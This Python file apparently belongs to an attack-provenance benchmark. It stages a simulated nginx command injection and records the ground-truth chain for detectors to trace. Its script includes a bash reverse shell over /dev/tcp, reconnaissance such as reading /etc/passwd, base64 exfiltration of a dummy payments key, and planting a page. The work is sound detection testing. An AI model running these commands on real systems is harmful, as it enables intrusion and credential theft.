"""A command injected through nginx puts a shell on a socket, which looks around, takes a key and leaves a page."""

from bench.stories.guest.daemons import start_cron, start_syslog
from bench.stories.guest.machine import put
from bench.stories.guest.shop import PORT
from bench.stories.guest.stage import Stage
from bench.stories.guest.web import SERVER, Site
from bench.stories.guest.world import CONSOLE_PORT
from bench.stories.truth import Step, Trace, Truth, chain, connection, file, process

KEY, PAGE = "/etc/shop/payments.key", "/srv/shop/uploads/thumb.page"


def play(stage: Stage) -> Truth:
    site = Site(stage, "web1")
    start_syslog(stage, "web1")
    start_cron(stage, "web1")
    site.start_behind_nginx()
    put(KEY, "not-a-real-key\n", 0o600, "www-data")
    intruder, console = stage.address(), stage.address()
    stage.world.typed[console] = (
        *("id", "uname -a", "hostname", "ip address", "ps ax", "cat /etc/passwd", "ls -la /home /etc/shop"),
        f"base64 {KEY}",
        f"echo 'shell(query)' | tee {PAGE}",
        "exit",
    )

    with stage.recording("web1"):
        site.await_visits(150, 250)
        attack = site.inject(intruder, f"bash -c 'bash -i >&/dev/tcp/{console}/{CONSOLE_PORT} 0>&1'")
        site.await_visits(30, 60)

    roles = {
        "attack": attack.connection,
        "nginx": process("nginx"),
        "relayed": connection("127.0.0.1", PORT, attack.peer_port),
        "request": connection("127.0.0.1", attack.peer_port, PORT),
        "server": SERVER,
        "injected": process("dash", "*/dev/tcp/*"),
        "launcher": process("bash", "bash -c *"),
        "shell": process("bash", "bash -i"),
        "console": connection(console),
        "key": file(KEY),
        "base64": process("base64"),
        "tee": process("tee"),
        "page": file(PAGE),
    }
    entry = chain("attack", "nginx", "relayed", "request", "server", "injected", "launcher", "shell")
    theft, page = chain("shell", "base64", "console"), chain("shell", "tee", "page")
    return Truth(
        roles,
        [
            Trace("backward", f"ip:{console}", [*entry, *theft, Step("key", "base64")], ("attack",), fallback="base64"),
            Trace("backward", f"file:{PAGE}", [*entry, *page, Step("console", "shell")], ("attack",), fallback="tee"),
            Trace("forward", f"ip:{intruder}", [*entry, *theft, *page], fallback="injected", cleans_up=True),
        ],
        leftovers=("page",),
    )
